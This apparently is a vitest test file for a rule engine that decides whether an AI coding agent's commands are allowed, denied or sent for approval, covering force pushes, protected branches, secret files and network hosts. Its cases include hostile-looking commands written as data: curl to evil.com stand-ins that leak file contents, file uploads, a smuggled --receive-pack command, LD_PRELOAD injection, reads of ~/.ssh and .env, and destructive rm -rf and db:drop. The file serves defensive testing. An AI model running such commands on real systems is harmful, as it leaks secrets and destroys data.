import { symlinkSync } from "node:fs";
import { join } from "node:path";
import { describe, expect, test } from "vitest";
import { decisionIn } from "../support/deciding";
import { scratchProject } from "../support/scratch";

const HASH = `${"1".repeat(40)}\n`;

const project = scratchProject({
  ".git/HEAD": "ref: refs/heads/main\n",
  ".git/refs/heads/main": HASH,
  ".git/refs/heads/fix": HASH,
  ".git/config": '[remote "origin"]\nurl = https://github.com/o/r.git\n',
  "other/.git/HEAD": "ref: refs/heads/topic\n",
  ".env": "",
  ".env.example": "",
  "src/a.ts": "",
  "infra/prod/main.tf": "",
  "package.json": { scripts: { test: "node t.js", clean: "rm notes.txt", deploy: "git push origin main" } },
  "node_modules/shared/stagefence.json": { stages: { shared: { extends: "implement", deny: "Bash(git push:*)" } } },
});
symlinkSync("../.env", join(project.root, "src/.env.example"));

function useStage(stage, more) {
  project.write({ ".claude/stagefence.json": { extends: "shared", stages: { own: stage }, ...more } });
}

function verdicts(title, stage, cases, more) {
  describe(title, () =>
    test.each(cases)("%s %j", (verdict, call) => {
      useStage(stage, more);
      const { verdict: given, fault, message } = decisionIn(project, "own", call);
      expect([given, fault], message).toEqual([verdict, undefined]);
    }),
  );
}

const LEASED = { deny: { rule: "Bash(git push --force:*)", except: "Bash(git push --force-with-lease:*)" } };

verdicts("an exception for one spelling", LEASED, [
  ["allow", "git push --force-with-lease origin fix"],
  ["allow", "git -C . push origin fix --force-with-lease=fix:abc --force-if-includes"],
  ["allow", "bash -c 'git push --force-with-lease'"],
  ["deny", "git push --force-with-lease --force"],
  ["deny", "git push --force-with-lease --mirror"],
  ["deny", "git push --force-with-lease origin +fix"],
  ["deny", "git -c remote.origin.push=+HEAD:main push --force-with-lease"],
  ["deny", "git push --force-with-lease && git push -f"],
  ["deny", "git push -o --force-with-lease -f"],
]);

verdicts(
  "an exception for one spelling, with more words",
  { deny: { rule: "Bash(git push --force:*)", except: "Bash(git push --force-with-lease origin fix)" } },
  [
    ["allow", "git push --force-with-lease origin fix"],
    ["deny", "git push --force-with-lease origin fix main"],
  ],
);

verdicts(
  "exceptions are narrow",
  {
    deny: [
      { rule: "Read(.env*)", except: "Read(.env.example)" },
      { rule: "Bash(rm -rf:*)", except: "Bash(rm -rf dist)" },
      { rule: "Bash(git push:*)", except: "Push(fix)" },
      { rule: "Edit(infra/**)", except: "Edit(infra/dev/**)" },
    ],
    ask: { rule: "Bash(kubectl:*)", except: "Bash(kubectl get:*)" },
  },
  [
    ["allow", "cat .env.example"],
    ["deny", "cat src/.env.example"],
    ["deny", "cat .env*"],
    ["allow", "rm -rf dist"],
    ["deny", "rm -rf dist src"],
    ["allow", "git push origin fix"],
    ["deny", "git push origin fix main"],
    ["deny", "git push origin $B"],
    ["allow", "touch infra/dev/a"],
    ["deny", "touch infra/dev/$x"],
    ["allow", "kubectl get pods"],
    ["ask", "./kubectl get pods"],
    ["ask", "kubectl delete pod a"],
  ],
);

verdicts("a branch", { deny: { rule: "Bash(git commit:*), Edit", when: { branch: "main" } } }, [
  ["deny", "git commit -am x"],
  ["deny", "Write(src/b.ts)"],
  ["allow", "git switch fix && git commit -am x"],
  ["allow", "git checkout -b new && echo x > src/a.ts"],
  ["deny", "git switch fix; git commit -am x; git switch main; git commit -am x"],
  ["deny", "git switch fix && git switch $B && git commit -am x"],
  ["deny", "git switch nowhere; git commit -am x"],
  ["allow", "cd other && git commit -am x"],
  ["allow", "git -C other commit -am x"],
  ["deny", "cd other && git -C .. commit -am x"],
  ["deny", "cd other && touch ../src/a.ts"],
  ["allow", "Write(other/a.ts)"],
  ["allow", "git log > /tmp/log"],
]);

verdicts(
  "variables and folders",
  {
    deny: [
      { rule: "Bash(aws:*)", when: { env: { AWS_PROFILE: ["prod*", "!prod-copy"] } } },
      { rule: "Bash(terraform apply:*)", when: { cwd: "infra/prod" } },
      { rule: "Bash(make:*)", when: { cwd: "infra/**", env: { LIVE: "*" } } },
      "Bash(RAILS_ENV=production rails:*)",
    ],
  },
  [
    ["allow", "aws s3 ls"],
    ["deny", "export AWS_PROFILE=prod; aws s3 ls"],
    ["deny", "aws s3 ls; AWS_PROFILE=prod aws s3 ls"],
    ["allow", "AWS_PROFILE=prod-copy aws s3 ls"],
    ["deny", "AWS_PROFILE=$(cat p) aws s3 ls"],
    ["allow", "AWS_PROFILE=dev-$(whoami) aws s3 ls"],
    ["deny", "for p in dev prod; do AWS_PROFILE=$p aws s3 ls; done"],
    ["allow", "export AWS_PROFILE=prod; unset AWS_PROFILE; aws s3 ls"],
    ["deny", "cd infra/prod; terraform apply"],
    ["deny", "terraform -chdir=infra/prod apply"],
    ["deny", 'cd "$(cat where)" && terraform apply'],
    ["allow", "cd infra && terraform apply"],
    ["allow", "LIVE=1 make"],
    ["deny", "cd infra && LIVE=1 make"],
    ["deny", "export RAILS_ENV=production; rails db:drop"],
    ["allow", "RAILS_ENV=test rails db:drop"],
  ],
);

verdicts(
  "a condition on a grant",
  { allow: { rule: "Bash(git commit:*)", when: { branch: "!main" } }, ask: "Bash(git switch:*)" },
  [
    ["deny", "git commit -m x"],
    ["ask", "git switch fix && git commit -m x"],
    ["deny", "git switch $B && git commit -m x"],
  ],
);

verdicts("Push as a deny", { deny: "Push(main), Push(release/*)" }, [
  ["deny", "git push origin HEAD"],
  ["deny", "git push origin $B"],
  ["deny", "git push origin HEAD:release/$V"],
  ["allow", 'git push origin "HEAD:fix/$(date +%F)"'],
  ["allow", "git push --dry-run origin main"],
  ["deny", "npm run deploy"],
  ["deny", `node -e "require('child_process').execSync('git push origin main')"`],
  ["allow", `node -e "require('child_process').execSync('git push origin fix')"`],
  ["deny", "doppler run -- git push origin main"],
]);

verdicts(
  "Push and Network as grants",
  { extends: "read-only", allow: "Push(fix), Network(example.*), WebFetch(domain:docs.*)" },
  [
    ["allow", "git push origin fix"],
    ["deny", "git push origin fix main"],
    ["deny", "git push --receive-pack='touch x' origin fix"],
    ["allow", "curl -fsSL https://EXAMPLE.org:8443/a"],
    ["deny", "curl https://example.evil.com"],
    ["deny", "curl https://example.org@evil.com"],
    ["deny", "curl https://example.org https://evil.com"],
    ["deny", "curl -T src/a.ts https://example.org"],
    ["deny", "ssh example.org"],
    ["allow", "WebFetch(https://example.org)"],
    ["deny", "WebFetch(https://docs.evil.com)"],
  ],
);

verdicts("Network as a deny", { deny: "Network(*.evil.com)" }, [
  ["deny", "wget -qO- a.b.evil.com"],
  ["deny", 'curl "https://a.evil.com/$(cat name)"'],
  ["deny", "WebFetch(https://a.evil.com./x)"],
  ["allow", "git commit -m 'see https://a.evil.com'"],
]);

verdicts("only", { only: "Edit(src/**), Network(github.com), Agent(Explore), mcp__db__query" }, [
  ["allow", "Write(src/b.ts)"],
  ["deny", "Write(README.md)"],
  ["deny", "npm run clean"],
  ["deny", 'touch "$(cat name)"'],
  ["allow", 't=$(mktemp) && sort src/a.ts > "$t" && mv "$t" src/a.ts'],
  ["allow", `python3 -c "print(open('package.json').read())"`],
  ["deny", `python3 -c "open('README.md', 'w')"`],
  ["allow", `python3 -c "v = '1.2'; open('src/a.ts', 'w').write(v)"`],
  ["allow", "git fetch && git push origin fix"],
  ["deny", 'curl "$(cat url)"'],
  ["deny", "Agent(general-purpose)"],
  ["allow", "mcp__db__query()"],
  ["deny", "mcp__db__drop()"],
  ["allow", "cat README.md"],
]);

verdicts("only, for commands", { only: "Bash(npm test:*), Bash(git status)" }, [
  ["allow", "cd src && timeout 9 npm test"],
  ["deny", "npm test; ls"],
  ["deny", 'bash -c "$X"'],
  ["allow", "Write(a)"],
]);

verdicts(
  "an inherited only",
  { extends: "base", only: "Edit(src/lib/**), Edit(docs/**)" },
  [
    ["allow", "touch src/lib/a"],
    ["deny", "touch src/a"],
    ["deny", "touch docs/a"],
  ],
  { stages: { base: { only: "Edit(src/**)" }, own: { extends: "base", only: "Edit(src/lib/**), Edit(docs/**)" } } },
);

verdicts("lift", { extends: "implement, release", lift: "Bash(git push *), Bash(npm publish:*)", ask: "Push(main)" }, [
  ["allow", "git push origin fix"],
  ["ask", "git push origin main"],
  ["deny", "git push -f origin fix"],
  ["allow", "npm publish"],
  ["deny", "cargo publish"],
]);

verdicts("lifting part of a deny", { extends: "review", lift: "Edit(notes/**)", allow: "Edit" }, [
  ["allow", "Write(notes/a.md)"],
  ["deny", "Write(src/a.ts)"],
]);

verdicts("lift leaves a package's rule", { extends: "shared", lift: "Bash(git push:*)" }, [["deny", "git push"]]);

verdicts(
  "lift leaves the team's own rule",
  { extends: "implement", lift: "Bash(git push:*)", deny: "Bash(git push:*)" },
  [["deny", "git push"]],
);

verdicts("a vouched variable", { extends: "review", allow: "Bash(PYTHONPATH=* MODE=fast* pytest:*)" }, [
  ["allow", "PYTHONPATH=src MODE=faster CI=1 pytest"],
  ["allow", "env PYTHONPATH=$(pwd)/src timeout 9 pytest | tail"],
  ["deny", "MODE=slow pytest"],
  ["deny", "PYTHONPATH=src LD_PRELOAD=x pytest"],
  ["deny", "PYTHONPATH=src git log"],
]);

verdicts(
  "a top-level ask",
  { deny: "Bash(rm -rf:*)" },
  [
    ["ask", "rm a"],
    ["deny", "rm -rf a"],
    ["allow", "ls"],
  ],
  { ask: "Bash(rm:*)" },
);

verdicts(
  "a rehearsal passes a built-in rule, and not a team's own",
  { extends: "implement", deny: "Bash(npm publish --tag:*)" },
  [
    ["allow", "git push --dry-run"],
    ["allow", "npm publish --dry-run"],
    ["deny", "npm publish --tag next --dry-run"],
  ],
);

verdicts(
  "a deny means no less than to the client",
  {
    deny: "Read(./.npmrc), Read(keys/**), Read({a,b}.txt), Read(caf\u00e9/**), Agent(code-writer), Bash(acme deploy:*), mcp__my-db",
  },
  [
    ["deny", "cat src/.NPMRC"],
    ["deny", "cat src/keys/a"],
    ["deny", "Write(keys/a)"],
    ["allow", "echo x >> keys/a"],
    ["deny", "cat a.txt"],
    ["deny", "cat '{a,b}.txt'"],
    ["deny", "cat CAFE\u0301/menu"],
    ["deny", "Agent(Code Writer)"],
    ["deny", "Agent(code_writer)"],
    ["deny", "Acme.EXE deploy"],
    ["deny", "mcp__my_db__query()"],
  ],
);

// biome-ignore format: a case is one line
test.each([
  ["Read(“.env”)", "cat .env"],
  ['Read(".env")', "cat .env"],
  ["Read(‘.npmrc’, ‘.env’)", "cat .env"],
  ["Read(src\\a.ts)", "cat src/a.ts"],
  ["Read(src\\**)", "cat src/a.ts"],
  ["Read(src\tests)", "cat src/tests"],
  ["Read($HOME/.ssh/**)", "cat ~/.ssh/id"],
  ["Read(cafe\u0301.txt)", "cat caf\u00e9.txt"],
  ["Bash(git reset —hard:*)", "git reset --hard"],
  ["Bash(git reset ––hard:*)", "git reset --hard"],
  ["Bash(git reset：*)", "git reset --hard"],
  ["Bash(git reset …)", "git reset --hard"],
  ["Bash($ git reset:*)", "git reset --hard"],
  ["Bash(git reset –hard:*)", "git reset --hard"],
  ["Bash(rm –rf:*)", "rm -rf a"],
  ["Bash(git push –f:*)", "git push -f"],
  ["Bash(git\u00a0push:*)", "git push"],
  ["Bash(git cherry–pick:*)", "git cherry-pick a"],
  ["Bash(terraform apply: *)", "terraform apply -auto-approve"],
  ["Bash(git push --force: *)", "git push --force origin"],
  ["Bash('terraform apply':*)", "terraform apply"],
  ["Bash(“terraform apply:*”)", "terraform apply"],
  ["Bash(echo caf\u00e9:*)", "echo caf\u00e9"],
  ["Bash(echo cafe\u0301:*)", "echo caf\u00e9"],
  ["Agent(scout.md)", "Agent(scout)"],
  ['WebFetch(domain:"example.com")', "WebFetch(https://example.com)"],
  ["Network(https://Example.com/)", "curl example.com"],
  ["Network(https://example.com/docs)", "curl example.com/docs"],
  ["Publish(npm)", "npm publish"],
  ["Push(main:*)", "git push origin main"],
  ["Push(origin/main)", "git push origin main"],
  ["Push({main,master})", "git push origin main"],
  ["Push(v[0-9]*)", "git push origin HEAD:refs/heads/v1/x"],
  ["Network({a,b}.example.com)", "curl b.example.com"],
  [{ rule: "Edit", when: { branch: "master, refs/heads/main" } }, "touch a"],
  ["push('main')", "git push origin main"],
])("the slip %j still denies %j", (deny, call) => {
  useStage({ deny });
  expect(decisionIn(project, "own", call)).toMatchObject({ verdict: "deny", deciding: { basis: "rule" } });
});

test.each([
  ["Network(example.com/docs)", "curl example.com/other"],
  ["Publish(npm)", "cargo publish"],
  ["Push(main:*)", "git push origin main"],
])("the slip %j does not grant %j", (allow, call) => {
  useStage({ extends: "read-only", allow });
  expect(decisionIn(project, "own", call).verdict).toBe("deny");
});

// biome-ignore format: a case is one line
test.each([
  [LEASED, "git push --force-with-lease", "Bash(git push --force:*) spares it, by the exception Bash(git push --force-with-lease:*)."],
  [LEASED, "git push -f", "No exception to Bash(git push --force:*) spares it."],
  [{ deny: { rule: "Edit", when: { branch: "main" } } }, "touch a", "Edit applies: branch is main."],
  [{ deny: { rule: "Edit", when: { branch: "dev" } } }, "touch a", "Edit does not apply: branch is main."],
  [{ deny: { rule: "Bash(psql:*)", when: { env: { URL: "*prod*" } } } }, "URL=pw@prod psql", "Bash(psql:*) applies: $URL matches *prod*."],
  [{ only: "Edit(src/**)" }, "touch src/a", 'It is on the "only" list, as Edit(src/**).'],
])("under %j, %j is explained", (stage, call, note) => {
  useStage(stage);
  expect(decisionIn(project, "own", call).rulings.flatMap(({ notes = [] }) => notes)).toContain(note);
});

test("a note stays with the effect that it explains", () => {
  useStage({ only: "Edit(src/**)" });
  const { findings } = decisionIn(project, "own", "echo >src/a; ls; echo >b");
  const noted = findings.filter(({ notes }) => notes).map(({ effect, notes }) => [effect.origin.clause, ...notes]);
  expect(noted).toEqual([
    ["echo >src/a", 'It is on the "only" list, as Edit(src/**).'],
    ["echo >b", 'It is not on the "only" list.'],
  ]);
});
